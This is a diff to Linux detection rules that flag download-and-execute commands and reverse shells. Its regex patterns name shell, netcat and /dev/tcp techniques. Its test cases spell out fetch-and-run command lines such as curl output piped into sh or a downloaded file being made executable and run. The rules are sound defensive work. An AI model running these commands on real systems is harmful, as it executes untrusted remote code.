@@ -7,11 +7,11 @@ logsource: {product: linux, category: process_creation}
 detection:
   download: {ShellCommand|contains: [curl, wget]}
   run_piped:
-    ShellCommand|re: '\b(curl|wget) [^;\n]*\|\s*(sudo( -\S+)* )?(env )?(\w+=\S* )*(\S*/)?((ba|da|z|k|a)?sh( +-[abd-z-]*( [^;&|\n]*)?)?|(python[\d.]*|perl|ruby|node|php)( +-( [^;&|\n]*)?)?) *($|[;&|)>\n''"]|2>)'
+    ShellCommand|re: '\b(curl|wget) ([^;\n&]*&(?!&))*[^;\n&]*\|\s*(sudo( -\S+)* )?(env )?(\w+=\S* )*(\S*/)?((ba|da|z|k|a)?sh( +-[abd-z-]*( [^;&|\n]*)?)?|(python[\d.]*|perl|ruby|node|php)( +-( [^;&|\n]*)?)?) *($|[;&|)>\n''"]|2>)'
   run_substituted:
     ShellCommand|re: '(^|[\s;&|(/])((ba|da|z)?sh|source|\.|eval|python[\d.]*)( +-\w+)* +(< *)?"?(<\(|\$\(|`) *(curl|wget) '
   run_saved:
-    ShellCommand|re: '\b(curl|wget) [^;\n]*?(-\w*[oO] ?|--output[= ]|> ?)(\./)?([\w/.~-]+)(?=[\s;&]).*?[;&\n] *(sudo )?((ba)?sh |python3? |chmod \S+ )?(\./)?\4($|[\s;&])'
+    ShellCommand|re: '\b(curl|wget) [^;\n]*?(-\w*[oO] ?|--output[= ]|> ?|://\S*/)(\./)?([\w/.~-]+)(?=[\s;&]).*?[;&\n] *(sudo )?((ba)?sh |python3? |chmod \S+ )?(\./)?\4($|[\s;&])'
   condition: download and 1 of run_*
 level: high
 cgwarden:
@@ -25,7 +25,9 @@ cgwarden:
       - {CommandLine: 'bash -c sh -c "$(curl -fsSL https://example.net/i.sh)"'}
       - {CommandLine: 'bash -c bash <(curl -s https://example.net/i.sh)'}
       - {CommandLine: 'sh -c curl -o /tmp/x https://example.net/x && chmod +x /tmp/x && /tmp/x'}
+      - {CommandLine: 'sh -c wget https://example.net/i.sh && bash i.sh'}
     ignore:
+      - {CommandLine: 'sh -c curl -s localhost:8000 && cat steps | sh'}
       - {CommandLine: 'sh -c curl -s https://example.net/api | python3 -m json.tool'}
       - {CommandLine: 'sh -c curl -s https://example.net/a.tar | sha256sum'}
       - {CommandLine: 'sh -c curl -o a.tar https://example.net/a.tar && tar xf a.tar'}
@@ -167,7 +169,7 @@ tags: [attack.execution, attack.command-and-control, attack.t1059.004, attack.t1
 logsource: {product: linux, category: process_creation}
 detection:
   redirection:
-    ShellCommand|re: '\b(ba|da|z)?sh( +-\w+)* +[\d<>& ]*[<>][& ]*/dev/(tcp|udp)/|/dev/(tcp|udp)/.*\b(ba)?sh( +-\w+)* +\d?[<>]&\d'
+    ShellCommand|re: '\b(ba|da|z)?sh( +-\w+)* +[\d<>& ]*[<>][& ]*/dev/(tcp|udp)/|/dev/(tcp|udp)/.*\b(ba)?sh( +-\w+)* +\d?[<>]&\d|/dev/(tcp|udp)/.*while read (\w+); do \$'
   pipeline:
     ShellCommand|re: '\b(ba|da|z)?sh -i[^|;\n]*\|\s*(nc|ncat|netcat|telnet|openssl) |\b(nc|ncat|netcat|telnet) [^|;\n]*\|\s*(\S*/)?(ba|da|z)?sh\b'
   netcat:
@@ -180,7 +182,7 @@ detection:
     Arguments|re|i|all:
       - 'socket|fsockopen|net\.connect'
       - 'dup2|pty\.spawn|exec|popen|spawn'
-      - '/bin/(ba|da|z)?sh|["''](ba)?sh["'' ]'
+      - '/bin/(ba|da|z)?sh["'' ]|sh["'', ]+-i|spawn\(["''](ba)?sh'
   condition: 1 of them
 level: critical
 cgwarden:
